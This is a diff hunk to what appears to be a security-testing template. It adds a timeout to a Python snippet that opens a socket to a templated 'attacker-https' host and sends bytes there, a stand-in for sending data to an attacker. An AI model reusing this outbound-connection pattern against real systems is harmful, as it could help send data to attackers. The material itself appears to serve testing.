@@ -11,6 +11,7 @@ python: |
 
   attempt()
   with socket.create_connection(({{attacker-https.host}}, {{attacker-https.port}}), 2) as peer:
+      peer.settimeout(30)
       peer.sendall(bytes({{amount}}))
       peer.shutdown(socket.SHUT_WR)
       while peer.recv(4096):
